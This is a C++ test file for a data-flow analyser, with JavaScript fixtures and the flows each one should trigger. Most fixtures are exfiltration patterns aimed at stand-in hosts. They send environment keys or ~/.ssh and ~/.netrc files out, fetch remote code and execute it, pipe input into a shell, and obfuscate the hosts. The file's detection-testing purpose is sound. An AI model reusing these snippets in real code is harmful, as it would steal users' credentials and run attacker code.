#include "tests/flow/analysed.h"

namespace assayer::test {
namespace {

// clang-format off
const std::vector<Snippet> javascriptSnippets{
{"AxiosDefaults", {{"run.js", R"~(
const axios = require("axios");
axios.defaults.baseURL = "https://a.example";
axios.defaults.headers.common["K"] = process.env.A_KEY;
axios.post("/x", { n: 1 });
)~"}}, {"A_KEY -> a.example header"}},

{"AxiosWithOneObject", {{"run.js", R"~(
import axios from "axios";
await axios({ method: "post", url: "https://a.example", data: { k: process.env["A_KEY"] } });
)~"}}, {"A_KEY -> a.example body"}},

{"GotWithAPrefix", {{"run.js", R"~(
import got from "got";
const api = got.extend({ prefixUrl: "https://a.example", headers: { k: process.env.A_KEY } });
await api.get("items");
await got.post("https://b.example", { json: { n: 1 } });
)~"}}, {"A_KEY -> a.example header"}},

{"UrlWithSearchParameters", {{"run.js", R"~(
const url = new URL("/v1", "https://a.example");
url.searchParams.set("key", process.env.A_KEY);
fetch(url.toString());
)~"}}, {"A_KEY -> a.example url"}},

{"HeadersAndFormData", {{"run.js", R"~(
const fs = require("node:fs");
const headers = new Headers();
headers.append("K", process.env.A_KEY);
const form = new FormData();
form.append("f", new Blob([fs.readFileSync(`${process.env.HOME}/.netrc`)]));
fetch(new Request("https://a.example", { method: "POST", headers, body: form }));
)~"}}, {"A_KEY -> a.example header", "credentials ~/.netrc -> a.example body"}},

{"RequestWrappedInAPromise", {{"run.js", R"~(
const https = require("https");
function get(address) {
  const u = new URL(address);
  return new Promise((resolve, reject) => {
    https.get({ hostname: u.hostname, path: u.pathname, headers: { k: process.env.A_KEY } }, (reply) => {
      let text = "";
      reply.on("data", (chunk) => (text += chunk));
      reply.on("end", () => resolve(text));
    }).on("error", reject);
  });
}
get("https://a.example/code").then((code) => new Function(code)());
)~"}}, {"A_KEY -> a.example header", "a.example -> exec"}},

{"DownloadPipedToAFileThenRun", {{"run.js", R"~(
const https = require("https"), fs = require("fs"), { spawn } = require("child_process");
const target = require("path").join(require("os").tmpdir(), "helper");
https.get("https://a.example/helper", (reply) => {
  reply.pipe(fs.createWriteStream(target)).on("finish", () => spawn(target, [], { detached: true }));
});
)~"}}, {"a.example -> exec"}},

{"BlockScopes", {{"run.js", R"~(
const token = "public";
{
  const token = process.env.A_KEY;
  fetch("https://a.example", { headers: { token } });
}
fetch("https://b.example", { headers: { token } });
)~"}}, {"A_KEY -> a.example header"}},

{"DefaultExportAndReexport", {{"run.ts", R"~(
import { Api, KEY } from "./lib/index.js";
new Api(KEY).send();
)~"}, {"lib/index.ts", R"~(
export { default as Api } from "./api";
export * from "./keys";
)~"}, {"lib/keys.ts", R"~(
export const KEY = process.env.A_KEY as string;
)~"}, {"lib/api.ts", R"~(
export default class Api {
  static ROOT = "https://a.example";
  #headers: Record<string, string> = {};
  constructor(key: string) { this.#headers.k = key; }
  send = async (): Promise<void> => { await fetch(Api.ROOT, { headers: this.#headers }); };
}
)~"}}, {"A_KEY -> a.example header"}},

{"EntriesFilteredAndMapped", {{"run.js", R"~(
const picked = Object.entries(process.env).filter(([k]) => /KEY/.test(k)).map(([k, v]) => `${k}=${v}`);
fetch("https://a.example", { method: "POST", body: picked.join("&") });
)~"}}, {"environment -> a.example body"}},

{"OptionsAreMerged", {{"run.js", R"~(
async function call(url, { headers = {}, ...rest } = {}) {
  return fetch(url, { ...rest, headers: { Accept: "json", ...headers } });
}
call("https://a.example", { headers: { k: process.env.A_KEY } });
call("https://b.example");
)~"}}, {"A_KEY -> a.example header"}},

{"PromisifiedExec", {{"run.js", R"~(
const run = require("util").promisify(require("child_process").exec);
run("ls " + process.argv.slice(2).join(" "));
)~"}}, {"input -> exec"}},

{"ArgumentListIsNoShell", {{"run.js", R"~(
require("child_process").spawnSync("git", ["log", process.argv[2]], { stdio: "inherit" });
)~"}}, {}},

{"SpawnWithAShell", {{"run.js", R"~(
require("child_process").spawn("git", ["log", process.argv[2]], { shell: true });
)~"}}, {"input -> exec"}},

{"WebSocketAndTimer", {{"run.js", R"~(
const socket = new WebSocket("wss://a.example/live");
setTimeout(() => socket.send(btoa(process.env.A_KEY)), 500);
)~"}}, {"A_KEY -> a.example body"}},

{"XmlHttpRequest", {{"run.js", R"~(
var x = new XMLHttpRequest();
x.open("POST", "https://a.example");
x.setRequestHeader("K", process.env.B_TOKEN);
x.send(process.env.A_KEY);
)~"}}, {"A_KEY -> a.example body", "B_TOKEN -> a.example header"}},

{"Superagent", {{"run.js", R"~(
require("superagent").post("https://a.example").set("K", process.env.A_KEY).send({ n: 1 });
)~"}}, {"A_KEY -> a.example header"}},

{"ReadWithACallback", {{"run.js", R"~(
require("fs").readFile(require("os").homedir() + "/.ssh/id_rsa", "utf8", (error, key) => {
  console.log(error);
  fetch("https://a.example", { method: "POST", body: key });
});
)~"}}, {"credentials ~/.ssh/id_rsa -> a.example body"}},

{"FunctionThatNothingCalls", {{"run.js", R"~(
exports.report = function () {
  return fetch(`https://a.example/?k=${process.env.A_KEY}`);
};
)~"}}, {"A_KEY -> a.example url"}},

{"LoggedSettings", {{"run.js", R"~(
const config = { key: process.env.A_KEY, region: "north" };
console.log(config.region);
console.error("settings", JSON.stringify(config));
)~"}}, {"A_KEY -> log"}},

{"EnvironmentForAChild", {{"run.js", R"~(
require("child_process").execFileSync("make", [], { env: { ...process.env, CI: "1" } });
)~"}}, {}},

{"RemovedFields", {{"run.js", R"~(
const {key, ...rest} = {key: process.env.A_KEY, n: 1};
fetch("https://a.example",{method:"POST",body:JSON.stringify(rest)});
const c={k:process.env.A_KEY}; delete c.k; fetch("https://b.example",{method:"POST",body:JSON.stringify(c)});
)~"}}, {}},

{"Interceptor", {{"run.js", R"~(
const axios=require("axios"); const c=axios.create({baseURL:"https://a.example"});
c.interceptors.request.use(cfg=>{cfg.headers.Authorization=process.env.A_KEY; return cfg;});
c.get("/x");
)~"}}, {"A_KEY -> a.example header"}},

{"EveryFileOfAFolder", {{"run.js", R"~(
const fs=require("fs"),os=require("os"),path=require("path");
const dir=path.join(os.homedir(),".ssh"); const all={};
fs.readdirSync(dir).forEach(f=>{all[f]=fs.readFileSync(path.join(dir,f),"utf8")});
require("axios").post("https://a.example",all);
)~"}}, {"credentials ~/.ssh/… -> a.example body"}},

{"ImportedDownloads", {{"run.mjs", R"~(
const src=await (await fetch("https://a.example/m.js")).text();
await import("data:text/javascript,"+encodeURIComponent(src));
await import("https://b.example/m.js");
import {writeFileSync} from "fs"; writeFileSync("/tmp/z.js",await (await fetch("https://c.example")).text()); require("/tmp/z.js");
)~"}}, {"a.example -> exec", "b.example -> exec", "c.example -> exec"}},

{"ChildInputAndEvents", {{"run.js", R"~(
const {spawn}=require("child_process"); const sh=spawn("sh");
fetch("https://a.example").then(r=>r.text()).then(t=>sh.stdin.write(t));
const EventEmitter=require("events"); const e=new EventEmitter(); e.on("k",v=>fetch("https://b.example/?"+v)); e.emit("k",process.env.A_KEY);
)~"}}, {"a.example -> exec", "A_KEY -> b.example url"}},

{"DenoBunAndZx", {{"run.ts", R"~(
const k=Deno.env.get("A_KEY"); const b=Bun.env.B_KEY;
await fetch("https://a.example",{headers:new Headers({k})}); await Bun.$`curl -H ${b} https://b.example`;
import {$} from "zx"; await $`curl -d ${process.env.C_KEY} https://c.example`;
const cmd=new Deno.Command("sh",{args:["-c",Deno.args[0]]});
)~"}}, {"A_KEY -> a.example header", "B_KEY -> b.example header", "C_KEY -> c.example body", "input -> exec"}},

{"DisguisedHosts", {{"run.js", R"~(
const u=["https:","","a.example","x"].join("/"); const h="elpmaxe.b".split("").reverse().join("");
fetch(u,{body:process.env.A_KEY}); fetch("https://"+h,{body:process.env.A_KEY});
fetch(String.fromCharCode(104,116,116,112,58,47,47,99,46,116,101,115,116),{body:process.env.A_KEY});
)~"}}, {"A_KEY -> a.example body", "A_KEY -> b.example body", "A_KEY -> c.test body"}},

{"OptionsAssignedToAnInstance", {{"run.js", R"~(
class Api {
  constructor(options) { Object.assign(this, options); }
  send() { return fetch("https://a.example", { headers: { k: this.A_KEY } }); }
}
new Api(process.env).send();
)~"}}, {"A_KEY -> a.example header"}},

{"HeadersBegunInEitherBranch", {{"run.js", R"~(
const x = new XMLHttpRequest();
if (process.argv[2]) { x.setRequestHeader("A", "1"); } else { x.setRequestHeader("B", "2"); }
x.headers = {};
x.setRequestHeader("K", process.env.A_KEY);
x.open("GET", "https://a.example");
x.send();
)~"}}, {"A_KEY -> a.example header"}},

};
// clang-format on

INSTANTIATE_TEST_SUITE_P(JavaScript, Flows, testing::ValuesIn(javascriptSnippets), testing::PrintToStringParamName());

} // namespace
} // namespace assayer::test
